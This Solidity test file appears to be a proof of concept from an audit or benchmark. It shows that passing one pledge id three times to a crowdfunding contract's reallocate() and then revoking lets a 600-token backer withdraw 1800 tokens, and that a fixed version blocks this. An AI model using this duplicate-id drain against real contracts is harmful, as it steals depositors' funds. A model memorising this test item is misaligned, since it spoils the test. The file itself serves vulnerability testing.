// SPDX-License-Identifier: MIT
pragma solidity 0.8.28;

import "../Crowdfund.sol";
import {Target as Fixed} from "../Crowdfund.fixed.sol";

interface Vm { function prank(address) external; function warp(uint256) external; }

contract CrowdfundProof {
    Vm constant vm = Vm(0x7109709ECfa91a80626fF3989D68f67F5b1DD12D);

    function test_loss_on_buggy() external { require(harmed(new Target()), "no loss"); }
    function test_no_loss_on_twin() external { require(!harmed(Target(address(new Fixed()))), "loss"); }

    function harmed(Target t) internal returns (bool) {
        Launchpad l = t.launchpad();
        t.faucet();
        t.stable().approve(address(l), 600e18);
        uint32 id = l.back(0, 600e18, address(this));
        uint32[] memory ids = new uint32[](3);
        (ids[0], ids[1], ids[2]) = (id, id, id);
        try l.reallocate(ids, 1) returns (uint32 moved) { id = moved; } catch {}
        l.revoke(id);
        return t.stable().balanceOf(address(this)) == 1800e18 && t.stable().balanceOf(address(l)) < 21_500e18;
    }
}
